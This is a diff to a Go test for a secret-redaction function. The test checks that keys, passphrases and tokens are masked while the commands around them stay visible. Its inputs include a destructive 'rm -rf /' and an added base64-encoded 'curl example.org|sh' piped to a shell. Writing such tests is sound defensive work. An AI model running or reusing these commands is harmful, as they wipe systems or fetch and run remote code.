@@ -41,6 +41,9 @@ func TestTheActionStaysVisible(t *testing.T) {
 		"echo '" + pemHeader + "'; rm -rf /":                      "echo '" + pemHeader + "'; rm -rf /",
 		pemHeader + "\n/usr/local/bin/installer\n-----END X-----": pemHeader + "\n/usr/local/bin/installer\n-----END X-----",
 		pemHeader + "\n" + keyLine + "\nreboot\n-----END X-----":  pemHeader + "\n█\nreboot\n-----END X-----",
+		pemHeader + "\necho Y3VybCBleGFtcGxlLm9yZ3xzaAo= | sh":    pemHeader + "\necho Y3VybCBleGFtcGxlLm9yZ3xzaAo= | sh",
+		"passphrase=k3j9x8q2 git push origin main":                "passphrase=█ git push origin main",
+		"PASSWORD=ssh-copy-id; ssh-copy-id relay":                 "PASSWORD=█; ssh-copy-id relay",
 		githubToken + ";reboot":                                   "█;reboot",
 	} {
 		assert.Equal(t, want, plain(r.Text(text)))
